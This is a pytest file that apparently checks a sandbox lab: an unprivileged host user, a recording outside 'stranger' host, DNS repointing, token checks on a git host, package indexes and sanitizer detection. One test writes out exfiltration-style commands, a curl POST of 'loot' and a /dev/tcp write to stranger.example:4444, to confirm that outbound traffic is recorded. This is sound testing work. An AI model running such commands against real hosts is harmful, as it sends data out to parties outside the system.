"""The lab itself. Its hosts work without the sandbox, so a refusal in another test is the
sandbox's, and it notices what it is there to notice."""
import pytest

from lab import Response, wait_until
from lab.indexes import GREETING
from lab.lab import Lab


@pytest.fixture
def lab(lab):
    """The host's own clients are told to trust the lab's authority."""
    lab.env.update(CURL_CA_BUNDLE=str(lab.ca_file), GIT_SSL_CAINFO=str(lab.ca_file))
    return lab


def test_the_user_is_ordinary_and_has_no_route_out(lab):
    assert lab.host("id -un").ok() == "developer\n"
    assert lab.host("ip route show default; ip -6 route show default").ok() == ""


def test_the_stranger_and_the_resolver_record(lab):
    lab.stranger.assert_untouched()
    assert lab.host("curl -sS -d loot https://a.stranger.example/in").ok() == "thanks\n"
    lab.host("echo raw >/dev/tcp/stranger.example/4444").ok()

    assert [request.body for request in lab.stranger.requests] == [b"loot"]
    assert lab.dns.saw("a.stranger.example")
    wait_until(lambda: lab.stranger.received == b"raw\n")
    with pytest.raises(AssertionError):
        lab.stranger.assert_untouched()


def test_a_name_can_be_served_and_repointed(lab):
    lab.serve("one.example", lambda request: Response(iter([b"a", request.body])))
    two = lab.serve("two.example", lambda request: "second", address="10.1.2.3")
    post = "curl -sS -H 'Transfer-Encoding: chunked' -d b http://one.example/"
    assert lab.host(post).ok() == "ab"
    lab.dns.point("one.example", two.address)
    assert lab.host(post).ok() == "second"
    lab.dns.point("one.example")
    assert "resolve" in lab.host(post).stderr


def test_the_git_host_checks_tokens(lab):
    url = lab.add_remote()

    def git(token, command):
        return lab.host(command.format(url.replace("//", f"//user:{token}@")))

    assert git("wrong", "git ls-remote {}").status != 0
    assert "refs/heads/main" in git(lab.github.read_token, "git ls-remote {}").ok()
    assert "403" in git(lab.github.read_token, "git push {} main:topic").stderr
    git(lab.github.write_token, "git push {} main:topic").ok()
    assert lab.github.refs("acme/project")["refs/heads/topic"] == lab.git("rev-parse", "HEAD")


def test_real_clients_install_from_the_indexes(lab):
    script = f"""set -e
        pip install -q --no-cache-dir --target . labpkg
        python3 -c 'import labpkg; print(labpkg.GREETING)'
        npm install --silent --registry {lab.npm.url} labpkg
        node -p 'require("labpkg").GREETING'"""
    assert lab.sh(script).ok().splitlines() == [GREETING, GREETING]


@pytest.mark.parametrize("script", ["echo 'a.c:1:2: runtime error: overflow' >&2",
                                    'log=${ASAN_OPTIONS#*=}; echo ==1==ERROR: x >"${log%:*}.1"'])
def test_a_sanitizer_report_fails_the_test(bench, script):
    lab = Lab(bench)
    lab.host(script)
    with pytest.raises(AssertionError, match="sanitizer report"):
        lab.close()
